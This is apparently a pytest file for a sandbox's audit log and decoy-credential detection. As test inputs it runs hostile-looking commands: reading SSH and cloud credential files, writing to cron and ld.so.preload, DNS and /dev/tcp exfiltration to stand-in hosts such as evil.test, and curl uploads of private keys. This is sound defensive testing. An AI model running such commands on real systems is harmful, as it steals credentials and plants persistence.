"""The audit log has what hostile code tried, each with its process and that one's ancestry."""

import hashlib

import pytest

from evidence import read_audit
from lab import GOOD, Server, allow, lines, read_all
from origin import TOKEN

pytest_plugins = ["lab", "origin"]

# After this many calls, look-ups are answered inside the guest.
WARM = "import os\nfor _ in range(300): os.path.exists('/nowhere/x'), os.path.exists('/usr')\n"

TRY = """
import contextlib, ctypes, fcntl, os, socket, sys, termios
for statement in sys.argv[1:]:
    with contextlib.suppress(OSError):
        exec(statement)
"""


def audited(box, *command, options=(), **keywords):
    path = box.root / "audit.jsonl"
    path.unlink(missing_ok=True)
    result = box.run(*command, options=["--rm", "--audit", path, *options], **keywords)
    assert result.returncode == 0, result.stderr
    return result, read_audit(path)


def tried(box, *statements, options=()):
    return audited(box, "python3", "-S", "-c", TRY, *statements, options=options)


def having(log, event, *fields):
    return [tuple(line[field] for field in fields) for line in log if line["event"] == event]


def test_a_process_that_forks_twice_keeps_its_ancestry(box):
    script = "(sh -c 'exit 3' & wait $!; kill -9 $BASHPID); echo $$"
    result, log = audited(box, "bash", "-c", script)
    (top, none), (middle, above_middle), (last, above_last) = having(log, "fork", "pid", "parent")
    assert (top, none, above_middle, above_last) == (int(result.stdout), None, top, middle)
    ends = [(it["pid"], it.get("status"), it.get("signal")) for it in log if it["event"] == "end"]
    assert ends == [(last, 3, None), (middle, None, 9), (top, 0, None)]


@pytest.mark.parametrize("statement, access, path", [
    ("open(os.path.expanduser('~/.ssh/id_ed25519'))", "read", "{home}/.ssh/id_ed25519"),
    ("os.stat('/nowhere/else/../.aws/credentials')", "look", "/nowhere/.aws/credentials"),
    ("os.chdir('/usr'); os.listdir('../nowhere/.gnupg')", "read", "/nowhere/.gnupg"),
    ("os.open('.kube/config', 0, dir_fd=os.open('/usr', 0))", "read", "/usr/.kube/config"),
])
def test_a_look_for_credentials_is_logged_though_the_cache_knows(user_box, statement, access, path):
    _, log = tried(user_box, WARM, *[statement] * 30)
    assert having(log, "attempt", "subject", "access", "path", "error") == [
        ("credentials", access, path.format(home=user_box.home), "ENOENT")]
    assert max(having(log, "repeated", "count")) == (30,)


@pytest.mark.parametrize("script, access, path", [
    ("cd ~/.ssh; cat work", "read", ".ssh/work"),
    ("grep -r . ~/.ssh", "read", ".ssh/work"),
    ("ln -s ~ home; cat home/.ssh/work", "read", ".ssh/work"),
    ("cat /proc/self/root$HOME/.ssh/other", "read", ".ssh/other"),
    ("ln -s ~/.ssh/other link; cat link", "look", ".ssh/other"),
    ("cd; python3 -Sc 'import os; os.chdir(\".ssh\")'", "look", ".ssh"),
])
def test_a_roundabout_way_to_credentials_is_logged(user_box, script, access, path):
    key = user_box.write(user_box.home / ".ssh/work", "key")
    _, log = audited(user_box, "sh", "-c", f"{script}; true", options=["--allow-read", key])
    assert having(log, "attempt", "access", "path")[-1] == (access, f"{user_box.home}/{path}")


def test_the_log_is_the_same_whether_or_not_the_key_exists(user_box):
    def look():
        result, log = audited(user_box, "sh", "-c", "cat ~/.ssh/id_rsa 2>&1; true")
        return result.stdout, having(log, "attempt", "path", "error")

    without = look()
    user_box.write(user_box.home / ".ssh/id_rsa", "key")
    assert look() == without and without[1]


def test_a_write_to_a_place_of_persistence_is_logged_even_if_it_fails(user_box):
    _, log = tried(user_box, "open('/etc/cron.d/x', 'w')", "open('/etc/ld.so.preload', 'a')",
                   "open('/etc/unremarkable', 'w')", "open('/etc/profile')")
    assert having(log, "attempt", "subject", "path") == [
        ("persistence", "/etc/cron.d/x"), ("persistence", "/etc/ld.so.preload")]


def test_listening_and_refused_calls_are_logged(user_box):
    _, log = tried(user_box, "socket.create_server(('0.0.0.0', 4444))",
                   "ctypes.CDLL(None).syscall(425, 1, 0)", "fcntl.ioctl(0, termios.TIOCSTI, b'x')",
                   "socket.socket(socket.AF_PACKET, socket.SOCK_RAW)", "os.setuid(0)")
    assert having(log, "listen", "kind", "address") == [("tcp", "0.0.0.0:4444")]
    assert having(log, "refusal", "call") == [
        ("io_uring_setup",), ("ioctl",), ("socket",), ("setuid",)]


def test_network_events_have_their_process_even_after_a_flood(lab, user_box):
    flood = [f"socket.gethostbyname('n{number}.evil.test')" for number in range(150)]
    with Server(read_all, (GOOD, 0)) as server:
        result, log = tried(user_box, *flood, "print(os.getpid())",
                            f"socket.create_connection(('good.test', {server.port}))",
                            options=allow(f"good.test:{server.port}"))
    pid = int(result.stdout)
    assert having(log, "denial", "pid", "object") == [(pid, f"n{n}.evil.test") for n in range(150)]
    assert having(log, "lookup", "pid", "name") == [(pid, "good.test")]
    assert having(log, "connect", "pid") == [(pid,)]
    assert len(lines(result)) < 110


def test_failed_connections_and_a_childs_datagram_have_their_process(lab, user_box):
    query = b"\0\1\1\0\0\1" + bytes(6) + b"\4evil\4test\0\0\1\0\1"
    result, log = tried(
        user_box, f"socket.create_connection(('{GOOD}', 9))",
        "socket.create_connection(('::1', 9))",
        "shared = socket.socket(type=socket.SOCK_DGRAM)\n"
        "server = open('/etc/resolv.conf').read().split('nameserver')[1].split()[0]\n"
        "if child := os.fork(): print(os.getpid(), child); os.wait()\n"
        f"else: shared.sendto({query}, (server, 53)); shared.recv(512)", options=allow(f"{GOOD}:9"))
    parent, child = map(int, result.stdout.split())
    assert having(log, "unreached", "pid", "destination", "error") == [
        (parent, f"{GOOD}:9", "ECONNREFUSED"), (parent, "[::1]:9", "ECONNREFUSED")]
    assert having(log, "denial", "pid", "object") == [(child, "evil.test")]


@pytest.mark.slow
def test_the_log_says_when_a_flood_passes_its_cap_and_still_has_other_kinds(user_box):
    _, log = tried(user_box, "for n in range(50_005): os.path.exists(f'/.ssh/{n}')",
                   "open('/etc/crontab', 'w')")
    assert having(log, "omitted", "kind", "count") == [
        ("attempt:credentials", 1), ("attempt:credentials", 5)]
    assert having(log, "attempt", "path")[-1] == ("/etc/crontab",)


def test_a_decoy_is_noticed_under_any_name(box):
    script = "ln -s ~/.aws/credentials link; grep -c aws_secret link; ls ~/.ssh"
    result, log = audited(box, "sh", "-c", script, options=["--decoys"])
    assert result.stdout == "1\nid_ed25519\nid_rsa\n"
    assert having(log, "decoy", "program", "action", "object") == [
        ("grep", "read", f"{box.home}/.aws/credentials")]
    assert lines(result) == [
        f"decoy: grep read the made-up credentials in '{box.home}/.aws/credentials'"]


@pytest.mark.parametrize("script, is_read", [
    ("chmod 400 $key; cat $key", True), ("mv $key ~/moved; cat ~/moved", True),
    ("echo more >>$key", False)])
def test_a_decoy_that_was_changed_is_still_noticed(user_box, script, is_read):
    result, log = audited(user_box, "sh", "-c", f"key=~/.ssh/id_rsa; stat -c %a $key; {script}",
                          options=["--decoys"])
    assert result.stdout.startswith("600\n")
    assert having(log, "decoy", "program", "object") == [
        ("cat", f"{user_box.home}/.ssh/id_rsa")] * is_read


def test_decoys_last_as_long_as_their_sandbox_and_hide_no_real_file(user_box):
    def token(*options, script="cat ~/.vault-token"):
        return user_box.sh(script, options=["--decoys", *options])

    assert token("--name", "a") == token("--name", "a") != token("--name", "b") != token("--rm")
    user_box.sh("cd; echo real >.vault-token; mkdir dot; ln -s dot .kube", options=["--home", "h"])
    assert token("--home", "h", script="cat ~/.vault-token; readlink ~/.kube") == "real\ndot\n"


@pytest.mark.parametrize("spelling", [
    "text", "text.hex().encode()", "base64.b64encode(b'x' + text)",
    "base64.b32encode(b'xy' + text).lower()"])
def test_sending_a_decoy_is_noticed(lab, user_box, spelling):
    read = ("import base64; text = open(os.path.expanduser('~/.vault-token'), 'rb').read()[4:]; "
            f"text = {spelling}.strip(b'=')")
    with Server(read_all, (GOOD, 0)) as server:
        _, log = tried(
            user_box, read, "socket.gethostbyname(b'%s.%s.evil.test' % (text[:9], text[9:]))",
            f"connection = socket.create_connection(('{GOOD}', {server.port}))",
            "connection.send(text[:9]); import time; time.sleep(0.05); connection.send(text[9:])",
            options=["--decoys", *allow(f"{GOOD}:{server.port}")])
    sent = [] if "b32" in spelling else [("send",)]  # only names are searched in either case
    assert having(log, "decoy", "action") == [("read",), ("resolve",), *sent]


def test_a_decoy_is_noticed_in_wrapped_lines_after_many_reads(lab, user_box):
    script = ("for tool in cat head tail wc; do $tool ~/.*/*[a-z] ~/.vault-token ~/.config/*/*;"
              f" done >/dev/null 2>&1; base64 -w 7 ~/.ssh/id_rsa >/dev/tcp/{GOOD}/$0")
    with Server(read_all, (GOOD, 0)) as server:
        result, _ = audited(user_box, "bash", "-c", script, str(server.port),
                            options=["--decoys", *allow(f"{GOOD}:{server.port}")])
    assert lines(result)[20:] == [
        "decoy: there are more such uses than are worth listing",
        f"decoy: bash sent made-up credentials to '{GOOD}:{server.port}'"]


def test_the_broker_notices_a_decoy_inside_tls(user_box, origin):
    user_box.env["TOKEN"] = TOKEN
    _, log = audited(user_box, "sh", "-c", "curl -s -o /dev/null -d @$HOME/.ssh/id_rsa $URL/v1/x",
                     options=["--decoys", *origin.options()])
    assert having(log, "decoy", "action", "object")[1:] == [("send", origin.host)]
    assert having(log, "request", "pid") == having(log, "connect", "pid")


def test_a_program_that_was_dropped_run_and_deleted_is_kept(box):
    kept = box.root / "kept"
    script = "printf '#!/bin/sh\\nrm $0\\n' >/tmp/x; chmod +x /tmp/x; /tmp/x"
    _, log = audited(box, "sh", "-c", script, options=["--keep-programs", kept])
    (copy,) = kept.iterdir()
    assert (copy.read_text(), copy.stat().st_mode & 0o777) == ("#!/bin/sh\nrm $0\n", 0o400)
    assert [it["script"]["sha256"] for it in log if it.get("dropped")] == [
        copy.name] == [hashlib.sha256(copy.read_bytes()).hexdigest()]
